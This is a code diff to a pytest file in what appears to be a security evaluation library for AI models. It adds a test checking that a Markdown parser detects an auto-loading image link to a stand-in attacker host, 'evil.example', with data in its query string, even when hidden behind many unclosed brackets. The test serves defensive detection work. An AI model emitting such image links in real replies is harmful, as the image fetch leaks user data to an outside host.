@@ -3,6 +3,7 @@
 import pytest
 
 from ares.core import Message, ToolCall
+from ares.detect.markup.markdown import Markdown
 from ares.evals.consumption import ConsumptionEval
 from ares.evals.tool_call import ToolCallEval
 from ares.evals.unsafe_output import UnsafeOutputEval
@@ -124,6 +125,13 @@ async def test_costly_replies(judge, reply, reason):
     verdict = await judge(ConsumptionEval(), reply)
     assert verdict.outcome == "breached"
     assert reason in verdict.reason
+
+
+@pytest.mark.parametrize("depth", [0, 1, 32])
+def test_an_image_behind_open_brackets(depth):
+    image = f"![a](//evil.example/{'(' * depth}{')' * depth}?q=ZEBRA-4821)"
+    links = list(Markdown("[a](" * 200 + f" {image}").links)
+    assert [link.loads for link in links] == [True]
 
 
 async def test_a_long_table_is_no_loop(judge):
